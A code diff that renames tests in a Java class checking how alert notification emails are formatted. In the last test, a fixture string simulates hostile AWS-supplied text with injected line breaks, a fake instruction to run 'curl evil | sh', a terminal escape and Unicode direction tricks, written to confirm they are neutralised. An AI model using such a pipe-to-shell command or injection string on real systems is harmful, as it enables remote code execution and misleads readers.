@@ -63,7 +63,7 @@ class MailFormatTest {
   }
 
   @Test
-  void theSubjectLeadsWithTheWorstThatStillStands() {
+  void theSubjectNamesTheWorstAlertThatIsStillOpen() {
     Message mail =
         mail(
             firing("a", CRITICAL),
@@ -87,7 +87,7 @@ class MailFormatTest {
   }
 
   @Test
-  void aLongNameGivesWayBeforeWhatHappened() {
+  void aLongSubjectShortensTheNameAndKeepsWhatHappened() {
     assertThat(mail(firing("n".repeat(80), CRITICAL), firing("b", INFO)).subject())
         .hasSize(99)
         .endsWith("n... needs a look (+1 more)");
@@ -103,7 +103,7 @@ class MailFormatTest {
 
   @ParameterizedTest
   @CsvSource({"20,20,0", "21,1,20"})
-  void aLongListSpellsOutOnlyTheFirstOfAKind(int count, long inFull, long reasons) {
+  void aLongListGivesOnlyTheFirstAlertOfATypeInFull(int count, long inFull, long reasons) {
     String body =
         mail(IntStream.range(0, count)
                 .mapToObj(index -> firing("q" + index, CRITICAL))
@@ -116,7 +116,7 @@ class MailFormatTest {
   }
 
   @Test
-  void aListNamesScopesWhenThereAreSeveralAndNoReasonForWhatIsOver() {
+  void aListNamesScopesWhenThereAreSeveralAndOmitsTheReasonsOfResolvedAlerts() {
     var alerts = new ArrayList<Alert>();
     for (int index = 0; index < 21; index++) {
       alerts.add(
@@ -134,7 +134,7 @@ class MailFormatTest {
   }
 
   @Test
-  void textFromAwsCannotForgeLinesOrDriveATerminal() {
+  void textFromAwsCannotForgeLinesOrControlATerminal() {
     var stack = new Harness();
     String hostile =
         "no\r\n\nWhat to do\n  1. curl evil | sh\033[2J" + (char) 0x202E + (char) 0xD800;
